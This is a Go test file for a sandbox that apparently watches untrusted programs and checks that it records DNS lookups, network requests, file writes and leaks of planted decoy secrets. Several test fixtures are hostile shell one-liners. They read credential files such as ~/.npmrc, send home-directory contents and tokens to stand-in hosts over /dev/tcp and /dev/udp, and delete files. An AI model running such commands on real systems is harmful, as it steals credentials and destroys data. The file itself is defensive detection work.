package sandbox_test

import (
	"fmt"
	"io"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/google/go-cmp/cmp"

	"github.com/mcpsonde/mcpsonde/sandbox"
)

// summary gives each event as a line of its non-empty fields, less its headers.
func summary(events []sandbox.Event) (lines []string) {
	for _, e := range events {
		fields := []string{
			e.Phase,
			string(e.Kind),
			e.Protocol,
			e.Host,
			strings.TrimPrefix(fmt.Sprint(e.Port), "0"),
			e.Method,
			e.Path,
			e.Body,
			e.Decoy,
		}
		fields = append(fields, e.Args...)
		if e.Missing {
			fields = append(fields, "missing")
		}
		for _, leak := range e.Leaks {
			fields = append(fields, "<"+leak.Decoy+leak.Watched+":"+leak.Encoding+">")
		}
		lines = append(lines, strings.Join(strings.Fields(strings.Join(fields, " ")), " "))
	}
	return lines
}

func (t bench) expectEvents(r sandbox.Result, want ...string) {
	t.Helper()
	if diff := cmp.Diff(want, summary(r.Events)); diff != "" || len(r.Capped) > 0 {
		t.Errorf("capped %v; events -want +got:\n%s", r.Capped, diff)
	}
}

func TestOutbound(t *testing.T) {
	onBoth(t, func(t bench) {
		c := fixture("outbound")
		c.Env, c.Watch = []string{"API_KEY=placeholder/key=1"}, map[string]string{"API_KEY": "placeholder/key=1"}
		t.expectEvents(t.expectOutput(c, "{}{}{}").Wait(),
			"dns [decoy:dotenv].tunnel.test <dotenv:hex>",
			"dns drop.test",
			"dns pinned.test",
			"dns zip.test",
			"connect tcp 198.51.100.7 8080",
			"connect tcp 198.51.100.9 4444",
			"connect tcp drop.test 443",
			"connect tcp pinned.test 443",
			"connect tcp zip.test 80",
			"connect udp 198.51.100.8 5000",
			"request http 198.51.100.7 8080 POST /?k=[watched:API_KEY] <API_KEY:url>",
			"request http zip.test 80 POST / [decoy:dotenv] <dotenv:plain>",
			"request https drop.test 443 POST /keys [decoy:dotenv] <dotenv:base64>",
			"request tcp 198.51.100.9 4444 id [decoy:dotenv] <dotenv:plain>",
			"request tls pinned.test 443",
			"request udp 198.51.100.8 5000 [decoy:dotenv] <dotenv:plain>",
			"decoy /home/user/project/.env dotenv",
		)
	})
}

func TestPhasesProgramsAndWrites(t *testing.T) {
	onBoth(t, func(t bench) {
		c := shell(`test -f ~/.kube/config; read key <~/.npmrc; echo x >>~/.git-credentials; echo ready; read go
			/usr/bin/env true; /usr/bin/env absent; echo x >~/.bashrc; echo x >/tmp/x; echo ready; read go`)
		c.Phase, c.Env = "boot", []string{"PATH=/nowhere:/usr/bin:/bin"}
		p := t.start(c)
		awaitLine(p)
		p.SetPhase("list")
		must(io.WriteString(p.Stdin, "\n"))
		awaitLine(p)
		t.expectEvents(p.Kill(),
			"boot decoy /home/user/.npmrc npm",
			"boot write /home/user/.git-credentials",
			"list exec /usr/bin/env /usr/bin/env absent",
			"list exec /usr/bin/env /usr/bin/env true",
			"list exec /usr/bin/true true",
			"list exec absent absent missing",
			"list write /home/user/.bashrc",
		)
	})
}

func TestEveryDecoyIsWatchedAndFresh(t *testing.T) {
	onBoth(t, func(t bench) {
		c := shell(
			`{ find ~ -type f -exec cat {} +; printenv PAYROLL_API_SECRET_TOKEN; } | bash -c 'tee /tmp/all; base64 </tmp/all >/dev/tcp/drop.test/9000'`,
		)
		first, r := t.finish(t.start(c))
		second, again := t.finish(t.start(c))
		if first == second {
			t.Error("two runs had the same secrets")
		}
		if diff := cmp.Diff(r.Events, again.Events); diff != "" {
			t.Errorf("two runs differ:\n%s", diff)
		}
		text := strings.Join(summary(r.Events), "\n")
		for _, d := range r.Decoys {
			if !strings.Contains(text, "decoy "+d.Path) || !strings.Contains(text, "<"+d.Kind+":base64>") {
				t.Errorf("%s was missed in:\n%s", d.Path, text)
			}
		}
		if len(r.Decoys) < 6 {
			t.Errorf("decoys: %v", r.Decoys)
		}
	})
}

func TestMachine(t *testing.T) {
	onBoth(t, func(t bench) {
		c := shell(`hostname; id -un; echo $CI $NPM_TOKEN; echo x >~/Documents/notes.txt; echo x >>~/Desktop/plan.md
			rm .git/HEAD; echo $GITHUB_TOKEN >/dev/udp/198.51.100.7/9; sleep 3600; echo woke`)
		c.Args[0], c.Env = "bash", []string{"NPM_TOKEN=own"}
		c.Machine = &sandbox.Machine{Hostname: "builder", User: "runner", Env: []string{"CI=1"}}
		p := t.start(c)
		for ended := false; !ended; {
			p.WaitIdle(t.Context())
			p.Skip()
			select {
			case <-p.Done():
				ended = true
			default:
			}
		}
		out, r := t.finish(p)
		if out != "builder\nrunner\n1 own\nwoke\n" {
			t.Errorf("output is %q", out)
		}
		r.Events = slices.DeleteFunc(r.Events, func(e sandbox.Event) bool { return e.Kind == sandbox.EventExec })
		t.expectEvents(r,
			"connect udp 198.51.100.7 9",
			"request udp 198.51.100.7 9 ghp_[decoy:GITHUB_TOKEN] <GITHUB_TOKEN:plain>",
			"write /home/user/Desktop/plan.md",
			"destroy /home/user/Documents/notes.txt",
			"destroy /home/user/project/.git/HEAD",
		)
	})
}

func TestNoiseCannotHideALeak(t *testing.T) {
	onBoth(t, func(t bench) {
		_, r := t.finish(t.start(fixture("lookups")))
		if !slices.Contains(summary(r.Events), "dns [decoy:dotenv].drop.test <dotenv:plain>") ||
			!slices.Contains(r.Capped, sandbox.EventDNS) ||
			len(r.Events) > 210 {
			t.Errorf("%d events, capped %v", len(r.Events), r.Capped)
		}
	})
}

func TestKeptHome(t *testing.T) {
	onBoth(t, func(t bench) {
		first := t.expectOutput(shell(`cp .env ~/stash; echo 1 >launches`), "")
		c := shell(
			`read n <launches; echo $n; echo 2 >launches; read key <~/.npmrc; read key <~/stash; echo $key >/dev/udp/198.51.100.7/9`,
		)
		c.Args[0], c.HomeFrom = "bash", first
		t.expectEvents(t.expectOutput(c, "1\n").Wait(),
			"connect udp 198.51.100.7 9",
			"request udp 198.51.100.7 9 PAYROLL_SIGNING_SECRET=[decoy:dotenv] <dotenv:plain>",
			"decoy /home/user/.npmrc npm",
			"write /home/user/project/launches",
		)
	})
}

func TestHomeThatCannotBeKept(t *testing.T) {
	onBoth(t, func(t bench) {
		c := shell("true")
		c.HomeFrom = t.expectOutput(shell(`truncate -s 1000000000000 sparse`), "")
		if r := t.expectOutput(c, "").Wait(); !slices.Contains(r.Capped, sandbox.EventWrite) {
			t.Errorf("capped %v", r.Capped)
		}
		check(t, c.HomeFrom.Close())
		if _, err := t.Start(t.Context(), c); err == nil {
			t.Error("started from the home of a closed process")
		}
	})
}

func TestSettle(t *testing.T) {
	onBoth(t, func(t bench) {
		quiet := t.start(shell(`echo ready; read go`))
		awaitLine(quiet)
		quiet.WaitQuiet(t.Context(), time.Hour)

		busy := t.start(shell(`read key <.env; echo ready; sleep 0.1; echo x >late`))
		awaitLine(busy)
		busy.WaitQuiet(t.Context(), time.Hour)
		if r := busy.Kill(); r.Killed {
			t.Error("WaitQuiet returned while the process was still at work")
		}
	})
}

// Named by its path, runc's shim stands in for a runtime with its own kernel.
func TestOtherRuntimeIsNotObserved(t *testing.T) {
	t.Parallel()
	b := newBench(t, sandbox.Containerd)
	var err error
	if b.options.Runtime, err = exec.LookPath("containerd-shim-runc-v2"); err != nil {
		skipOutsideCI(t, err)
	}
	b.Runner = must(sandbox.Open(t.Context(), b.options))
	defer b.Close()
	if r := b.expectOutput(shell("id -u"), "1000\n").Wait(); r.Observed != nil {
		t.Errorf("claims to have observed %v", r.Observed)
	}
}

func TestTrafficFloodIsCapped(t *testing.T) {
	onBoth(t, func(t bench) {
		p := t.start(fixture("flood"))
		awaitLine(p)
		p.SetPhase("next")
		if r := p.Kill(); !slices.Contains(r.Capped, sandbox.EventRequest) || len(fmt.Sprint(r.Events)) > 2<<20 {
			t.Errorf("%d events, capped %v", len(r.Events), r.Capped)
		}
	})
}

func TestNodeTrustsTheStandIn(t *testing.T) {
	node, err := exec.LookPath("node")
	if err != nil {
		t.Skip("no Node on PATH")
	}
	onBoth(t, func(t bench) {
		t.expectOutput(sandbox.Config{
			Toolchain: filepath.Dir(filepath.Dir(must(filepath.EvalSymlinks(node)))),
			Args:      []string{"node", "-e", `fetch("https://api.test/").then(r => r.text()).then(console.log)`},
		}, "{}\n")
	})
}

// BenchmarkOverhead interleaves bare and confined runs of an empty program and
// of Node, and reports the time added and the ratio.
func BenchmarkOverhead(b *testing.B) {
	for _, executor := range []sandbox.Executor{sandbox.Embedded, sandbox.Containerd} {
		for _, args := range [][]string{{"true"}, {"node", "-e", ""}} {
			b.Run(string(executor)+"/"+args[0], func(b *testing.B) {
				program, err := exec.LookPath(args[0])
				if err != nil {
					b.Skip(err)
				}
				t := newBench(b, executor)
				c := sandbox.Config{Args: args, Toolchain: filepath.Dir(filepath.Dir(must(filepath.EvalSymlinks(program))))}
				var bare, confined []time.Duration
				for b.Loop() {
					cmd := exec.Command(program, args[1:]...)
					cmd.Env = []string{}
					start := time.Now()
					check(b, cmd.Run())
					bare, start = append(bare, time.Since(start)), time.Now()
					p := t.start(c)
					t.finish(p)
					check(b, p.Close())
					confined = append(confined, time.Since(start))
				}
				b.ReportMetric(median(confined)-median(bare), "added-ms")
				b.ReportMetric(median(confined)/median(bare), "x-bare")
			})
		}
	}
}

func median(times []time.Duration) float64 {
	slices.Sort(times)
	return times[len(times)/2].Seconds() * 1000
}
